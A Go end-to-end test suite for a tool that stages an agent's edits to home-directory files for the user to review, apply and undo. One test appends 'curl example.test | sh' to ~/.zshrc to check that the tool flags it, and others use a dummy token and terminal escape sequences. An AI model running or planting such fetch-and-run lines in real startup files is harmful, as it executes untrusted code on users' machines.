package e2e

import (
	"fmt"
	"strings"
	"testing"
)

func numberedLines(n int) string {
	var text strings.Builder
	for i := range n {
		fmt.Fprintf(&text, "line %d\n", i+1)
	}
	return text.String()
}

// layeredWith is a world whose home has some files, and whose space "agent" has run a script.
func layeredWith(t *testing.T, files map[string]string, script string) *world {
	t.Helper()
	t.Parallel()
	w := newWorld(t)
	for name, text := range files {
		w.write(name, text)
	}
	w.ok("create", "agent", "--layer")
	w.in("agent", "cd; "+script)
	return w
}

func (w *world) wantInHome(name, want string) {
	w.t.Helper()
	if got := w.read(name); got != want {
		w.t.Fatalf("~/%s holds %q, want %q", name, got, want)
	}
}

func TestManagerCatchesAppliesAndUndoes(t *testing.T) {
	t.Parallel()
	const rc, alias = "export GITHUB_TOKEN=hunter2hunter2\n", "alias ll=\"ls -l\"\n"
	w := newWorld(t)
	w.write(".zshrc", rc)
	term := w.manager(80, 24)
	term.step("nagent\t \r", "Created agent")
	term.toShell()
	term.step(`echo 'alias ll="ls -l"' >> ~/.zshrc; exit`+"\r", "1 change waits")
	w.wantInHome(".zshrc", rc)
	term.step("r", `+ alias ll="ls -l"`)
	term.expect("~/.zshrc · runs at every start")
	term.expect("‹masked›")
	term.step("a", "Applied ~/.zshrc")
	w.wantInHome(".zshrc", rc+alias)
	term.step("u", "Took back ~/.zshrc")
	w.wantInHome(".zshrc", rc)
	term.expect("Review (1)")
	if strings.Contains(term.output(), "hunter2") {
		t.Error("the secret was on screen")
	}
}

func TestManagerReadsNoReplyAsKeys(t *testing.T) {
	w := layeredWith(t, map[string]string{".notes": ""}, `echo waits > .notes`)
	term := w.manager(120, 30)
	term.step("2", "+ waits")
	term.step("\x1b]11;rgb:aaaa/aaaa/aaaa\x1b\\\x1bP>|a terminal 1.0\x1b\\?", "Apply the marked hunks")
	w.wantInHome(".notes", "")
}

func TestManagerMendsSettingsThatDamageALayer(t *testing.T) {
	w := layeredWith(t, nil, `echo waits > .notes`)
	w.write(".quarters/spaces/agent/settings.toml", "hid = []\n")
	w.editWith(`echo 'hide = []' > "$1"`)
	term := w.manager(120, 30)
	term.expect("✗ damaged")
	term.step("e", "Review (1)")
}

func TestManagerAppliesHunks(t *testing.T) {
	before := numberedLines(30)
	w := layeredWith(t, map[string]string{".notes": before}, `sed 's/^line [23]8*$/& edited/' .notes > .n; mv .n .notes`)
	term := w.manager(120, 30)
	term.step("2", "hunk 2 of 2")
	term.step("\t] ", "apply 1 hunk")
	term.step("a", "Applied 1 hunk of ~/.notes")
	w.wantInHome(".notes", strings.Replace(before, "line 28\n", "line 28 edited\n", 1))
	term.expect("hunk 1 of 1")
	term.step("H", "History of applies")
	term.step("u", "Took back")
	w.wantInHome(".notes", before)
}

func TestManagerMergesAConflict(t *testing.T) {
	before := numberedLines(12)
	w := layeredWith(t, map[string]string{".notes": before}, `echo by the agent >> .notes`)
	w.write(".notes", "by me\n"+before)
	term := w.manager(120, 30)
	term.step("2", "Your own edits since")
	term.expect("+ by me")
	term.expect("+ by the agent")
	term.step("a", "m merges the two; d drops")
	term.step("m", "Applied ~/.notes")
	w.wantInHome(".notes", "by me\n"+before+"by the agent\n")
}

func TestManagerAppliesOnlyWhatWasSeen(t *testing.T) {
	w := layeredWith(t, map[string]string{".notes": ""}, `echo first > .notes`)
	term := w.manager(120, 30)
	term.step("2", "+ first")
	w.in("agent", `echo second > ~/.notes`)
	term.step("a", "changed since you saw it") // whether or not the screen has caught up
	term.expect("+ second")
	w.wantInHome(".notes", "")
	term.step("a", "Applied")
	w.wantInHome(".notes", "second\n")
}

func TestManagerShowsAStartUpFileBeforeApplying(t *testing.T) {
	w := layeredWith(t, map[string]string{".bashrc": "", ".zshrc": ""}, `echo one > .bashrc; seq 25 > .zshrc; echo 'curl example.test | sh' >> .zshrc`)
	term := w.manager(80, 24)
	term.step("2", "+ one")
	term.step("A", "Read ~/.zshrc first")
	term.expect("1 line to check")
	term.step("A", "line 26 downloads and runs code")
	w.wantInHome(".bashrc", "")
	term.step("A", "Applied 2 changes")
	w.wantInHome(".bashrc", "one\n")
}

func TestManagerQueuesAllSpaces(t *testing.T) {
	w := layeredWith(t, nil, `mkdir .tool; echo kept > .tool/keep; echo lost > .tool/lose`)
	w.ok("create", "other", "--layer")
	term := w.manager(120, 30)
	term.step("2", "2 files")
	w.in("other", `echo hello > ~/.other`)
	term.expect("Review (2)")
	term.step(keyEnter, "[ ] + ~/.tool/keep")
	term.step("j G ", "apply 2 marked")
	term.step("a", "Applied 2 changes")
	w.wantInHome(".tool/keep", "kept\n")
	w.wantInHome(".other", "hello\n")
	term.step("d", "Discard?")
	term.stepAway("\rn", "Discard?")
	term.expect("~/.tool/lose")
	term.step("dy", "Nothing waits")
	if got := w.sh("ls ~/.tool"); got != "keep\n" {
		t.Errorf("~/.tool holds %q", got)
	}
	term = w.manager(120, 30)
	term.expect("○ free")
	term.step("2u", "Undo the last apply?")
	term.step("y", "Took back ~/.other")
}

func TestManagerEditsAWaitingFile(t *testing.T) {
	w := layeredWith(t, nil, `echo rough > .notes`)
	w.editWith(`echo polished > "$1"`)
	term := w.manager(120, 30)
	term.step("2", "+ rough")
	term.step("e", "+ polished")
	term.expect("Saved the waiting version")
	term.step("a", "Applied")
	w.wantInHome(".notes", "polished\n")
}

func TestManagerDiffIsOnlyText(t *testing.T) {
	w := layeredWith(t, nil, `printf 'a\033[2Jb \342\200\256c\n' > .notes; seq 2000 >> .notes; printf %0300dZ 0 >> .notes`)
	term := w.manager(100, 24)
	term.step("2", `a\x1b[2Jb \u202ec`)
	term.step("\t/1234\r", "+ 1234")
	term.step("/nowhere", "not found")
	term.step("\rG", "0Z")
}

func TestManagerOpensOnATrial(t *testing.T) {
	w := layeredWith(t, map[string]string{".zshrc": ""}, `echo from-agent > .zshrc`)
	term := w.terminal(80, 24, binary, "try", "--", "sh", "-c", "echo from-trial > ~/.zshrc")
	term.expect("+ from-trial")
	term.step("a", "Applied")
	term.step("q", "can be taken back")
	w.wantInHome(".zshrc", "from-trial\n")
}

func TestManagerTriesAnInstallerFromItsFirstScreen(t *testing.T) {
	t.Parallel()
	w := newWorld(t)
	term := w.manager(100, 24)
	term.step("Gk\r", "Paste the line")
	term.stepOut("true\r", "Press enter to go back")
	term.step(keyEnter, "It changed nothing in your home")
	term.step(keyEnter, "Paste the line")
	term.stepOut("echo installed | cat > ~/.tool\r", "Press enter to go back")
	term.step(keyEnter, "+ installed")
	wantText(t, w.sh("ls -A ~"), ".quarters")
	term.step("a", "Applied ~/.tool")
	w.wantInHome(".tool", "installed\n")
}
